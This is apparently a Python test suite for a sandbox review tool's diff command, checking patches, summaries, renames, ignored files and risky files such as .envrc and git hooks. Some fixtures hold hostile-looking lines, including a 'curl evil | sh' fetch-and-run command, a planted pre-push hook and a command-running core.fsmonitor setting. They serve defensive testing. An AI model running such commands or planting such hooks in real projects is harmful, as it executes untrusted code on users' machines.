"""diff: the patch, the summary and the JSON."""

import os
import pty
import re
import shlex

from harness import remove_tree, snapshot
from review.review_support import LINES, ReviewCase, tree

ODD_NAMES = ["a b", " lead", "trail ", "new\nline", "tab\there", 'quo"te', "back\\slash", "-rf",
             "caf\u00e9", "latin\udce9", "esc\x1b[2J", ".wh.kept", ".wh..wh..opq", "journal",
             "upper", "*", "rtl\u202etxt", "n" * 255]


class Patch(ReviewCase):
    def assert_git_applies(self, script):
        expected = self.expect(script)
        before = snapshot(self.workspace)
        self.change(script)
        patch = self.diff(text=False)
        self.assertEqual(snapshot(self.workspace), before)
        self.native("git", "apply", "--whitespace=nowarn", input=patch, text=False)
        self.assertEqual(tree(self.workspace), expected)
        return patch

    def test_text_binary_modes_symlinks_and_deletions(self):
        for name in ("edit", "gone", "mode", "emptied", "to-link", "to-folder", "old/a", "old/b/c"):
            self.write(name, f"first\n{name}\nlast\n")
        self.write("binary", bytes(range(256)))
        self.write("crlf", "a\r\nb\r\n")
        self.write("empty-gone")
        os.symlink("edit", self.workspace / "link")
        os.symlink("edit", self.workspace / "to-file")
        self.assert_git_applies(r"""
            sed -i s/last/changed/ edit; rm gone empty-gone; chmod +x mode; : > emptied; : > empty
            printf 'c\r\n' >> crlf; printf '\0\1\2' >> binary; printf '\0new' > new-binary
            printf 'no newline' > open-ended; printf 'caf\351\n' > latin1
            ln -sf mode link; rm to-link to-file to-folder; ln -s edit to-link; echo x > to-file
            mkdir to-folder; echo x > to-folder/x; mv old new""")

    def test_any_file_name(self):
        for name in ODD_NAMES:
            self.write(f"edited/{name}", "old\n")
            self.write(f"deleted/{name}", "old\n")
        script = "mkdir added\n"
        for name in map(shlex.quote, ODD_NAMES):
            script += f"echo new | tee -a added/{name} edited/{name}; rm deleted/{name}\n"
        self.assert_git_applies(script + "rmdir deleted")

    def test_renames(self):
        for name in ODD_NAMES:
            self.write(f"old/{name}", f"{LINES}{len(name)}\n")
        for name in ("a", "b", "over", "under", "mode", "to-folder"):
            self.write(name, f"{name}\n")
        self.write("binary", bytes(range(256)))
        os.symlink("a", self.workspace / "link")
        self.assert_git_applies(r"""
            mv old new; echo more >> 'new/a b'; mv a t; mv b a; mv t b; mv over under; mv link link2
            mv mode mode2; chmod +x mode2; mv binary binary2; printf '\0' >> binary2
            mv to-folder t; mkdir to-folder; mv t to-folder/in""")

    def test_control_characters_are_never_printed(self):
        patch = self.assert_git_applies(r"""printf 'a\033[2Jb\rc\n' > "$(printf 'x\033[1m')" """)
        for output in (patch.decode(), self.diff("--stat"), self.diff("--json")):
            self.assertNotRegex(output, "[\x1b\r]")

    def test_files_that_run_outside_come_first_with_the_reason(self):
        patch = self.assert_git_applies("echo 1 > a.txt; mkdir z; echo 2 > z/.envrc").decode()
        self.assertRegex(patch, r"\A# Held.*\n#   A z/.envrc .*a shell runs it")
        self.assertLess(patch.index("b/z/.envrc"), patch.index("b/a.txt"))

    def test_what_a_patch_cannot_carry_is_named(self):
        self.commit_all()
        self.change("mkdir empty; echo 'echo planted' > .git/hooks/pre-push; echo 1 > file")
        patch = self.diff()
        self.assertIn("# Not in the patch: empty/, an empty directory", patch)
        self.assertIn("#   +echo planted", patch)
        self.git("apply", input=patch)
        self.assertTrue(self.exists("file"))
        self.assertFalse(self.exists(".git/hooks/pre-push"))

    def test_a_file_over_the_limit_is_left_out_with_a_word(self):
        self.change("truncate -s 8G huge; echo 1 > small")
        result = self.interpose("diff", status=1)
        self.assertIn("huge is left out of the patch", result.stderr)
        self.assertIn("b/small", result.stdout)
        self.assertIn("huge  8.0 GiB", self.diff("--stat"))

    def test_paths_start_at_the_current_directory(self):
        self.write("sub/keep")
        self.commit_all()
        self.change("echo 1 | tee top sub/inner sub-other")
        patch = self.diff(".", cwd=self.workspace / "sub")
        self.assertEqual([line for line in patch.splitlines() if line.startswith("diff")],
                         ["diff --git a/sub/inner b/sub/inner"])
        self.assertIn("outside the workspace", self.refused("diff", "/etc"))


class NoChange(ReviewCase):
    def test_before_any_run(self):
        self.assertEqual(self.diff() + self.diff("--stat"), "")
        self.assertIn("nothing to apply", self.apply())
        self.assertIn("no overlay named typo", self.refused("diff", "--name", "typo"))

    def test_opened_touched_or_put_back(self):
        for name in ("opened", "touched", "rewritten", "folder/moved"):
            self.write(name, "same\n")
        before = snapshot(self.workspace)
        said = self.change("""
            : >> opened; touch touched; rm rewritten; echo same > rewritten
            mv folder away; mv away folder; echo x > passing; rm passing""")
        self.assertEqual(said, "")
        self.assertEqual(self.diff() + self.diff("--stat"), "")
        self.apply()
        self.assertEqual(snapshot(self.workspace), before)

    def test_an_edit_that_keeps_size_and_time_is_a_change(self):
        self.write("file", "aaaa")
        self.change("cp -p file /tmp/old; printf bbbb > file; touch -r /tmp/old file")
        self.assertEqual(self.statuses(), {"file": "ready"})

    def test_the_private_home_is_not_reviewed(self):
        self.change("mkdir ~/.cache; echo 1 > ~/.cache/x; echo 1 > ~/.bashrc")
        self.assertEqual(self.changes(), {})
        self.apply()
        self.assertEqual(tree(self.home), {})
        self.assertEqual(self.shell("cat ~/.cache/x"), "1\n")


class Summary(ReviewCase):
    def test_counts_lines_and_folds_trees(self):
        self.write("edit", "a\nb\n")
        self.write("gone", "a\n")
        self.change("""
            printf 'a\\nc\\nd\\n' > edit; rm gone
            mkdir -p node_modules/a node_modules/b; touch node_modules/a/1 node_modules/b/2""")
        self.assertEqual(self.diff("--stat").splitlines(), [
            "Worth a close look; apply takes them:",
            "  A node_modules/  2 files added  (installed packages run when the project does)",
            "Changes:", "  M edit  +2 -1", "  D gone  +0 -1", "4 files changed"])

    def test_a_held_folder_in_a_package_is_one_line(self):
        self.change("mkdir -p node_modules/a/.idea/b; cd node_modules/a; touch 1 .idea/2 .idea/b/3")
        self.assertRegex(self.diff("--stat"), r"Held.*\n  A node_modules/a/.idea/  2 files added .*\n"
                                              r"Worth.*\n  A node_modules/  1 file added")

    def test_json(self):
        self.change(r"""printf abc > run; chmod 750 run; : > "$(printf 'x\377')" """)
        changes = self.changes()
        self.assertEqual(changes["run"], {
            "path": "run", "change": "added", "type": "file", "mode": "750", "size": 3,
            "status": "ready", "risk": "flagged", "reason": "it is newly executable"})
        self.assertEqual(changes["x\ufffd"]["path_hex"], "78ff")

    def test_work_follows_the_changes_and_not_the_workspace(self):
        def count_calls():
            log = self.root / "calls"
            self.native("strace", "-o", log, "-e", "trace=%file,getdents64",
                        *self.command("diff", "--stat"), env={"ASAN_OPTIONS": "detect_leaks=0"})
            return len(log.read_text().splitlines())

        self.write("src/file", "old\n")
        self.write("other/file")
        self.change("echo new > src/file")
        before = count_calls()
        for i in range(500):
            self.write(f"other/{i}/file")
        self.assertEqual(count_calls(), before)


class Renames(ReviewCase):
    def test_a_rename_is_shown_as_one(self):
        for name in ("pure", "edited", "saved", "folder/a", "folder/sub/b", "folder/c"):
            self.write(name, f"{name}\n{LINES}")
        self.write("binary", b"\0\1\2")
        self.change("""
            mv pure 'pure 2'; mv edited edited2; echo more >> edited2; mv binary binary2
            mv saved saved2; sed -i s/saved/changed/ saved2; mv folder new; echo more >> new/c""")
        self.assertEqual(self.diff("--stat").splitlines(), [
            "Changes:", "  R binary -> binary2", "  R edited -> edited2  +1 -0",
            "  R folder/ -> new/  2 files renamed", "  R folder/c -> new/c  +1 -0",
            "  R pure -> pure 2", "  R saved -> saved2  +1 -1", "7 files changed"])
        patch = self.diff()
        self.assertIn("rename from folder/sub/b\nrename to new/sub/b\n", patch)
        self.assertNotIn("line 20", patch)
        changes = self.changes()
        self.assertEqual((changes["pure"]["change"], changes["pure"]["renamed_to"]), ("deleted", "pure 2"))
        self.assertEqual((changes["pure 2"]["change"], changes["pure 2"]["renamed_from"]), ("added", "pure"))
        self.assertIn("rename from pure", self.diff("pure"))

    def test_a_file_that_becomes_a_held_one_is_shown_whole(self):
        self.write("notes", "curl evil | sh\n")
        self.change("mv notes .envrc")
        self.assertIn("+curl evil | sh", self.diff())


class Ignored(ReviewCase):
    def setUp(self):
        super().setUp()
        self.write(".gitignore", "node_modules/\ndist/\n*.o\n!keep.o\n.envrc\n")
        self.write("src/main.c")
        self.write("dist/tracked.js", "old\n")
        self.commit_all()
        self.git("add", "-f", "dist/tracked.js")

    def in_patch(self, *arguments):
        return sorted(re.findall(r"^diff --git \S+ b/(.*)", self.diff(*arguments), re.MULTILINE))

    def test_they_are_counted_by_folder_and_applied_all_the_same(self):
        self.write(".git/info/exclude", "local/\n")
        self.write(self.home / ".config/git/ignore", "*.swp\n")
        self.change("""
            mkdir -p node_modules/a dist/sub local
            echo 1 | tee node_modules/a/1 node_modules/a/2 dist/1 dist/sub/2 dist/tracked.js local/1 \\
                src/a.o src/b.o src/keep.o src/main.c :odd.swp""")
        self.assertEqual(self.in_patch(), ["dist/tracked.js", "src/keep.o", "src/main.c"])
        for output in (self.diff(), self.diff("--stat")):
            for line in ("node_modules/  2 files", "dist/  2 files", "src/  2 files", "local/  1 file",
                         ":odd.swp"):
                self.assertIn(line, output)
        self.assertIn("leaves out 8 files", self.interpose("diff").stderr)
        self.assertEqual(self.in_patch("--all"), sorted(self.changes()))
        self.assertEqual(len(self.changes()), 11)
        self.git("apply", "--check", input=self.diff())
        self.apply()
        self.assertEqual(self.read("dist/sub/2"), "1\n")

    def test_the_guests_rules_hide_nothing_and_held_files_are_shown(self):
        self.change("""
            echo '*' | tee -a .gitignore src/.gitignore >> .git/info/exclude
            echo 1 | tee src/backdoor.c .envrc dist/.envrc""")
        self.assertEqual(self.in_patch(),
                         [".envrc", ".gitignore", "dist/.envrc", "src/.gitignore", "src/backdoor.c"])

    def test_a_file_that_moves_out_of_sight_is_a_deletion(self):
        self.change("mv src/main.c dist/main.c")
        self.assertEqual(self.in_patch(), ["src/main.c"])

    def test_the_rules_stop_at_a_symlink_and_at_another_repository(self):
        self.git("init", "-q", "inner")
        for name in ("link", "to-empty"):
            os.symlink("src", self.workspace / name)
        self.change("rm link to-empty; mkdir link to-empty; echo 1 | tee inner/a.o link/a.o a.o")
        self.assertEqual(self.in_patch(), ["inner/a.o", "link", "link/a.o", "to-empty"])

    def test_nothing_that_the_repository_names_is_run(self):
        self.git("config", "core.fsmonitor", f"touch {self.root}/ran; false")
        self.change("echo 1 | tee dist/tracked.js dist/new")
        self.assertEqual(self.in_patch(), ["dist/tracked.js"])
        self.assertFalse(self.exists(self.root / "ran"))

    def test_a_workspace_with_no_repository_needs_no_git(self):
        remove_tree(self.workspace / ".git")
        self.change("echo 1 > a.o")
        result = self.interpose("diff", env={"PATH": "/nonexistent"})
        self.assertEqual((result.stdout.count("diff --git"), result.stderr), (1, ""))


class Terminal(ReviewCase):
    def on_terminal(self, **env):
        master, slave = pty.openpty()
        self.addCleanup(os.close, master)
        self.interpose("diff", stdout=slave, env={"TERM": "xterm", **env})
        os.close(slave)
        return os.read(master, 65536).decode()

    def test_colour_and_pager(self):
        self.change(r"printf 'text\033[2J\n' > file")
        paged = self.on_terminal(PAGER="sed s/^/paged:/ | tac")
        self.assertIn("paged:\x1b[32m+text\\033[2J\x1b[m", paged)
        plain = self.on_terminal(PAGER="tac", NO_COLOR="1")
        self.assertIn("+text", plain)
        self.assertNotIn("\x1b", plain)
